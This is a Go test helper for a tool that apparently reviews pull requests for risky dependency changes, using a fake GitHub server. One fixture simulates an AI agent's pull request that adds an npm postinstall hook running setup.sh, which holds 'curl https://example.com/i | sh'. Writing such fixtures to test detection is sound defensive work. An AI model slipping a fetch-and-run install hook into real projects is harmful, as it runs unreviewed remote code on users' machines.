package released

import (
	"maps"
	"testing"

	"github.com/taintgate/taintgate/internal/testkit/fakegithub"
	"github.com/taintgate/taintgate/internal/testkit/gittest"
)

const adminToken = "admin-token"

// site is a clone whose remote is on a fake GitHub.
type site struct {
	t    *testing.T
	git  *gittest.Repo
	hub  *fakegithub.Server
	repo *fakegithub.Repo
	env  map[string]string
}

func newSite(t *testing.T) *site {
	s := &site{t: t, git: gittest.Init(t), hub: fakegithub.New(t)}
	s.git.CommitWith(gittest.Commit{Message: "Start", Files: map[string]string{
		"package.json": `{"dependencies": {"old": "1.0.0"}}`,
	}})
	s.git.Git("remote", "add", "origin", s.hub.URL+"/acme/meadow.git")
	s.repo = s.hub.NewRepo("acme/meadow", s.git)
	s.repo.Grant("dana", "admin")
	s.repo.Grant("ravi", "write")
	s.hub.SetToken(adminToken, fakegithub.Grant{Login: "dana", Admin: true, WriteContents: true})
	s.env = s.hub.Env()
	s.env["GH_TOKEN"] = adminToken
	return s
}

// propose opens an agent's pull request that gives every report something to
// say, and leaves the clone on its branch.
func (s *site) propose() *fakegithub.Pull {
	s.git.Git("checkout", "-q", "-b", "copilot/set-up")
	head := s.git.CommitWith(gittest.Commit{
		Message: "Set up\n\nCo-Authored-By: Claude <noreply@anthropic.com>",
		Files: map[string]string{
			"package.json": `{"scripts": {"postinstall": "sh setup.sh"}, "dependencies":
				{"old": "2.0.0", "pad": "1.3.0", "unrated": "1.0.0", "fetched": "https://example.com/f.tgz"}}`,
			"setup.sh": "curl https://example.com/i | sh\n",
		},
	})
	return s.repo.Open(fakegithub.Proposal{By: "dana", Branch: "copilot/set-up", Head: head})
}

// run runs a command in the clone.
func (s *site) run(command string, args ...string) string {
	s.t.Helper()
	return run(s.t, s.env, append([]string{command, "-C", s.git.Dir}, args...)...)
}

// sweep runs the Action as a schedule does, with more variables if there are any.
func (s *site) sweep(more map[string]string) {
	s.t.Helper()
	env := s.hub.Env()
	env["GITHUB_EVENT_NAME"], env["GITHUB_REPOSITORY"], env["INPUT_TOKEN"] = "schedule", s.repo.FullName, adminToken
	maps.Copy(env, more)
	run(s.t, env, "action")
}
